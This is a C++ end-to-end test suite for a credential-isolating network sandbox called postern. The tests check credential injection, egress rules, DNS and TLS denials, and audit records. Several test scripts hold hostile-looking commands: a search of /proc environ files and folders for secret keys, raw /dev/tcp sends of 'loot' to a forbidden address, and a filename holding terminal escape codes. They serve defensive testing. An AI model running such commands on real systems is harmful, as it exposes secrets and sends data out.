// What a real curl can and cannot do under `postern run`.
#include <sched.h>

#include "tests/run/e2e/run.hpp"
#include "tests/support/catcher.hpp"

namespace postern::test {
namespace {

using testing::ElementsAre;

TEST(Credential, ReachesTheOriginAndNotTheSandbox) {
  const fs::path in_workspace = bed().workspace / "keys/second";
  make_directory(in_workspace.parent_path(), 0777);
  replace_file(in_workspace, "sk-real-0-second", 0666);
  const fs::path on_host = bed().write("sk-real-0-third");
  const Call call{
      .policy = policy_with(
          R"(credentials: [{name: a, secret: key, env: API_KEY}, {name: b, secret: second}, {name: c, secret: third}],
      egress: [{hosts: [api.test], inject: [{credential: a, header: x-api-key}, {credential: b, basic: user},
                                             {credential: c, header: x-edge, prefix: "Bearer "}]}])"),
      .flags = {"--secret", "second=file:" + in_workspace.native(), "--secret",
                "third=file:" + on_host.native()}};
  const std::string search = fmt::format(
      R"(env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline; grep -rsh -e sk-rea[l]-0 -e PRIVAT[E] /run /tmp /home {})",
      bed().folder.native());
  const Result result =
      call.script(R"(curl -sSv -H "x-api-key: $API_KEY" https://api.test/secret; )" + search);

  EXPECT_THAT(
      origins().requests("/secret"),
      ElementsAre(AllOf(HasSubstr(std::string("x-api-key: ") + kKey + "\r\n"),
                        HasSubstr("Basic dXNlcjpzay1yZWFsLTAtc2Vjb25k\r\n"),
                        HasSubstr("x-edge: Bearer sk-real-0-third\r\n"), Not(HasSubstr("placeholder")))));
  EXPECT_THAT(result.out, AllOf(HasSubstr("got 0"), HasSubstr("API_KEY=postern-placeholder-a")));
  for (const std::string& seen : {result.out, result.err, read_file(call.audit)}) {
    EXPECT_THAT(seen, Not(AnyOf(HasSubstr("sk-real"), HasSubstr("PRIVATE KEY"), HasSubstr("dXNlcjpz"))));
  }
  // The same search finds them without postern.
  EXPECT_THAT(execute({as_nobody() + Words{"sh", "-c", search}, call.environment}).out,
              AllOf(HasSubstr(kKey), HasSubstr("sk-real-0-second"), HasSubstr("sk-real-0-third")));
}

// With more, each core loads a share of the kernel programs.
TEST(Traffic, IsJudgedTheSameWhenRunHasOneCore) {
  Command command =
      Call{}.of({"bash", "-c", "curl -sS https://api.test/one; exec 3<>/dev/tcp/10.99.0.3/7000"});
  command.words = Words{"taskset", "-c", std::to_string(::sched_getcpu())} + command.words;
  const Result result = execute(command);
  EXPECT_EQ(result.out, "got 0\n") << result;
  EXPECT_THAT(result.err, HasSubstr("Operation not permitted"));
}

TEST(Traffic, EachProtocolWorksAndIsOnTheRecord) {
  const Call call{.policy = web_policy(echo_rule() + R"(, {hosts: [echo.test], ports: [7001], protocol: tcp},
      {name: plain, hosts: [api.test], protocol: http, http: [{methods: [GET], paths: ["/ok/*"]}]})"),
                  .flags = {"--run-id", "r-1"}};
  const Result result = execute(call.of({"bash", "-c", R"(
    curl -sS -w '%{num_connects}\n' 'https://api.test/a?word=hush' https://api.test/b
    curl -sS --cacert "$0" https://pass.test/passed
    curl -sS http://api.test/ok/plain
    curl -sS -w ' %{http_code}\n' -X DELETE http://api.test/ok/plain
    for to in 10.99.0.2/7000 fd99::2/7000 echo.test/7001; do exec 3<>/dev/tcp/$to; echo "$to" >&3; head -n1 <&3; exec 3>&-; done
    curl -s https://denied.test/; curl -s https://10.99.0.3/; true)",
                                         origins().authority_file}));
  EXPECT_THAT(result.out, AllOf(testing::StartsWith("got 0\n1\ngot 0\n0\ngot 0\ngot 0\n"),
                                HasSubstr("\"reason\":\"request-not-allowed\""),
                                testing::EndsWith(" 403\n10.99.0.2/7000\nfd99::2/7000\necho.test/7001\n")))
      << result;
  EXPECT_EQ(origins().requests("/ok/plain").size(), 1);
  EXPECT_THAT(origins().requests("/passed"), ElementsAre(Not(HasSubstr(kKey))));

  for (const Fields& wanted : std::vector<Fields>{
           {{"layer", "lifecycle"}, {"action", "start"}},
           {{"layer", "credential"}, {"action", "load"}, {"credentials.0", "model"}},
           {{"layer", "dns"}, {"verdict", "allow"}, {"host", "api.test"}},
           {{"layer", "dns"}, {"verdict", "deny"}, {"host", "denied.test"}, {"reason", "host-not-allowed"}},
           {{"layer", "http"},
            {"verdict", "allow"},
            {"rule", "api"},
            {"method", "GET"},
            {"path", "/a"},
            {"status", "200"},
            {"credentials.0", "model"},
            {"comm", "curl"},
            {"policy.name", "test"}},
           {{"layer", "http"}, {"verdict", "deny"}, {"method", "DELETE"}, {"status", "403"}},
           {{"layer", "tls"},
            {"verdict", "allow"},
            {"action", "pass"},
            {"host", "pass.test"},
            {"address", kOrigin}},
           {{"layer", "tcp"},
            {"verdict", "allow"},
            {"host", "echo.test"},
            {"bytesOut", "15"},
            {"bytesIn", "15"}},
           {{"layer", "kernel"}, {"verdict", "deny"}, {"address", kForbidden}, {"comm", "curl"}},
           {{"layer", "credential"}, {"action", "drop"}},
           {{"layer", "lifecycle"}, {"action", "end"}}}) {
    EXPECT_THAT(records_in(call.audit, wanted), Not(IsEmpty()))
        << testing::PrintToString(wanted) << read_file(call.audit);
  }
  int sequence = 0;
  for (Fields record : records_in(call.audit)) {
    EXPECT_EQ(record["seq"], std::to_string(++sequence));
    EXPECT_EQ(record["sandbox.runId"], "r-1");
    EXPECT_THAT(record["time"], testing::MatchesRegex("20[0-9-]{8}T[0-9:]{8}\\.[0-9]{6}Z"));
  }
  EXPECT_THAT(read_file(call.audit), Not(HasSubstr("hush")));
}

TEST(Traffic, AStreamThatOutlivesTheCommandIsOnTheRecordAndNoDenial) {
  const Call call;
  call.script(
      "curl -sN https://api.test/stream >/tmp/out & until grep -qs ping /tmp/out; do sleep 0.05; done");
  EXPECT_EQ(records_in(call.audit, {{"path", "/stream"}, {"credentials.0", "model"}}).size(), 1);
  EXPECT_THAT(records_in(call.audit, {{"verdict", "deny"}}), IsEmpty());
}

TEST(Traffic, UploadsArriveWhole) {
  const Result result = Call().script(
      R"(head -c 8M /dev/zero >/tmp/big; curl -sS -H Expect: -T /tmp/big https://api.test/; curl -sS -H Expect: -T - https://api.test/up </tmp/big)");
  EXPECT_EQ(result.out, "got 8388608\ngot 8388608\n") << result;
}

TEST(Traffic, ADeniedAddressGetsEpermAndNothingLeaks) {
  const Words attempts{"bash", "-c",
                       "for to in {tcp,udp}/10.99.0.3/7000 tcp/fd99::3/7000; do echo loot >/dev/$to; done"};
  Catcher catcher;
  const std::string errors = execute(Call().of(attempts)).err;
  EXPECT_THAT(errors, AllOf(HasSubstr("/dev/tcp/10.99.0.3/7000: Operation not permitted"),
                            HasSubstr("write error: Operation not permitted"),
                            HasSubstr("/dev/tcp/fd99::3/7000: Operation not permitted")));
  EXPECT_EQ(catcher.caught(), "");
  EXPECT_EQ(execute({as_nobody() + attempts}).status, 0);
  EXPECT_NE(catcher.caught(), "");
}

TEST(Traffic, ADeniedNameReachesNoResolver) {
  const std::string fetch = "curl -sS https://stolen.denied.test/";
  const Result denied = Call().script(fetch);
  EXPECT_EQ(denied.status, 6) << denied;
  EXPECT_THAT(origins().resolver.asked(), Not(testing::Contains(HasSubstr("stolen"))));
  Call{.policy = web_policy(R"({hosts: ["*.denied.test"], inspect: true})")}.script(fetch);
  EXPECT_THAT(origins().resolver.asked(), testing::Contains(HasSubstr("stolen")));
}

TEST(Traffic, ABadCertificateGetsNoRequestAndA502) {
  const Call call{.policy =
                      web_policy("{hosts: [forged.test], inject: [{credential: model, header: x-api-key}]}")};
  EXPECT_THAT(
      call.script("curl -sS -w ' %{http_code}' https://forged.test/forged").out,
      AllOf(HasSubstr("origin-certificate"), HasSubstr("hostname mismatch"), testing::EndsWith(" 502")));
  EXPECT_THAT(origins().requests("/forged"), IsEmpty());
  shell(fmt::format("curl -sSk --resolve forged.test:443:{} https://forged.test/forged", kOrigin));
  EXPECT_THAT(origins().requests("/forged"), Not(IsEmpty()));
}

TEST(Traffic, APrivateAddressIsDialledOnlyIfARuleCoversIt) {
  origins().resolver.set("private.test", {kForbidden}, 60);
  const auto fetch = [](const std::string& more) {
    return Call{.policy = web_policy("{hosts: [private.test], protocol: http" + more + "}")}
        .script("curl -sS http://private.test/private")
        .out;
  };
  EXPECT_THAT(fetch(""), HasSubstr("private-address"));
  EXPECT_THAT(origins().requests("/private"), IsEmpty());
  EXPECT_EQ(fetch(", allowAddresses: [10.99.0.0/24]"), "got 0\n");
}

TEST(Traffic, HostileTextStaysTextOnTheRecord) {
  const Call call;
  call.script(
      R"sh(name=$(printf '/tmp/\033[2J"\n\377'); cp /usr/bin/curl "$name"; "$name" -s https://10.99.0.3/)sh");
  EXPECT_THAT(read_file(call.audit), HasSubstr(R"("comm":"\u001b[2J\"\u000a\u00ff")"));
  EXPECT_EQ(records_in(call.audit, {{"layer", "kernel"}}).size(), 1);
}

TEST(Traffic, AUdpRuleGetsAWarning) {
  EXPECT_THAT(Call{.policy = web_policy(echo_rule(kEcho, "udp"))}.script("true").err,
              HasSubstr("egress[2] is for UDP"));
}

TEST(Demo, ShowsTheMainJob) {
  const Result result = execute({{bed().postern, "demo"}});
  EXPECT_EQ(result.status, 0) << result;
  for (const char* shown :
       {"sandbox  postern-placeholder-model", "x-api-key: sk-real-", "docs.example", "host-not-allowed",
        "address-not-allowed", "request-not-allowed", "host-mismatch"}) {
    EXPECT_THAT(result.out, HasSubstr(shown));
  }
}

}  // namespace
}  // namespace postern::test
